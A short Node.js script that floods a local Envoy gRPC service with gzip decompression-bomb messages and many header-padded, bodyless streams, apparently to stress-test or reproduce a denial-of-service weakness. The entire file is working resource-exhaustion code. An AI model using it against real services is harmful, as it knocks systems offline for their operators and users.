// Usage: envoy-flood.js PORT SECONDS. Sends the Envoy service its costly calls at once, from 127.0.0.1.
import { setTimeout as sleep } from 'node:timers/promises';
import { gzipSync } from 'node:zlib';
import { callOver, sessionTo } from './grpc.js';

const [port, seconds] = process.argv.slice(2).map(Number);
const sent = { 'gzip calls of 2M descriptors': 0, 'large heads with no body': 0 };

const descriptors = gzipSync(Buffer.alloc(4_000_000, '1200', 'hex'));
const compressed = Buffer.concat([Buffer.of(1, 0, 0, 0, 0), descriptors]);
compressed.writeUInt32BE(descriptors.length, 1);

async function keepSending(name, streams, message, headers) {
  for (;;) {
    const session = sessionTo(port, '127.0.0.1');
    sent[name] += streams;
    await Promise.all(Array.from({ length: streams }, () => callOver(session, message, headers)));
    session.destroy();
    await sleep(100);
  }
}

const [calls, heads] = Object.keys(sent);
keepSending(calls, 4, compressed, { 'grpc-encoding': 'gzip' });
for (let i = 0; i < 20; i++) keepSending(heads, 100, undefined, { pad: 'x'.repeat(15_000) });
await sleep(seconds * 1000);
console.log(JSON.stringify(sent));
process.exit();
